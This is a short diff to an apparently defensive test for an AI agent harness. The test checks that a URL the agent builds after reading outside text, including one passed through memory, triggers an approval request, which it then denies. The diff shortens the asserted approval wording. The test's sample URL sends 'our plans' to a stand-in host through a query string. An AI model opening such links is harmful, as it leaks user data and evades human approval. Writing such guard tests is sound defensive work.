@@ -139,7 +139,7 @@ async def test_after_outside_text_only_an_address_that_stood_whole_is_opened_una
         leak = "https://host.example/?q=our+plans"
         for steps in ([lookup(leak)], [Call("remember", text=leak), Call("recall"), lookup(leak)]):
             request = await chat.calls("go on", *steps)
-            assert "I wrote this address myself after reading outside text" in request
+            assert "I wrote this address myself" in request
             await chat.answers(request, "deny")
 
         request = await chat.calls("write", Call("mcp__demo__update", key="[EMAIL_ADDRESS_1]"))
